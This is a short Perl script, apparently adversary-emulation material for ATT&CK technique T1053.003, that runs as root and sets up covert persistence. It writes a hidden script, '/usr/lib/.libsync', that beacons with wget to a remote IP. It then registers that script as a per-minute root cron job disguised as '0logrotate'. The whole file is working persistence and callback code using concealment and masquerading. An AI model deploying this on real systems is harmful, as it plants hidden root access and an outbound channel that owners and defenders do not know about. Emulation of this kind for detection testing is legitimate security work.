#!/usr/bin/perl
# T1053.003: hides a script among the libraries and has cron run it. Runs as root.
use strict;
use warnings;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
open my $job, '>', '/usr/lib/.libsync' or exit 1;
print $job "#!/bin/sh\nwget -q -T 3 -t 1 -O /dev/null http://198.51.100.99/alive\n";
close $job;
chmod 0755, '/usr/lib/.libsync';
open my $cron, '>', '/etc/cron.d/0logrotate' or exit 1;
print $cron "* * * * * root /usr/lib/.libsync\n";
